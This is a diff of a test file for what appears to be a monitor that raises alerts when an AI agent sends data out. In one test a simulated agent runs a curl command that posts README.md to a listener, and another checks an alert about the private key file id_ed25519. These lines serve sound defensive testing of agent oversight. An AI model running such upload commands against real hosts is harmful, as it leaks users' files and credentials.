@@ -28,10 +28,14 @@ class Alerts(Scenario):
         service.stop()
         service.start()
         webhook = self.keep(Webhook(port=8099))
-        eventually(lambda: sum(1 + post.body.get("repeats", 0) for post in webhook.posts) >= 3)
 
-        self.assertLess(len(webhook.posts), 3)
-        body = webhook.posts[0].body
+        # On a slow machine the key's read is told before the send joins it.
+        def leaks():
+            return [post.body for post in webhook.posts if "destination" in post.body]
+
+        eventually(lambda: sum(1 + body.get("repeats", 0) for body in leaks()) >= 3)
+        self.assertLess(len(leaks()), 3)
+        body = leaks()[0]
         self.assertEqual(
             (body["kind"], body["session"], body["destination"]), ("exfiltration", agent.session, ELSEWHERE)
         )
@@ -67,11 +71,12 @@ class Alerts(Scenario):
                 self.assertRegex(talk.readline(), "^Subject: .*id_ed25519")
 
     def test_a_receiver_with_no_level_gets_nothing_low(self):
-        policy = "[alert plain]\ncommand = cat >> /tmp/plain\n[alert all]\ncommand = cat >> /tmp/all\nlevel = low"
+        policy = "[alert plain]\ncommand = cat >> /tmp/alerts-by-default\n[alert all]\ncommand = cat >> /tmp/alerts-from-low\nlevel = low"
         with Agent(self.world, "--observe", "--policy", self.world.policy(policy)) as agent:
             agent.prompt("Build it.")
             agent.bash(f"curl -sd @README.md {self.keep(Listener()).url}")
-        self.assertEqual((Path("/tmp/all").exists(), Path("/tmp/plain").exists()), (True, False))
+        eventually(Path("/tmp/alerts-from-low").exists)
+        self.assertFalse(Path("/tmp/alerts-by-default").exists())
 
     def test_a_receiver_that_hangs_holds_up_neither_a_decision_nor_a_command(self):
         may_answer = threading.Event()
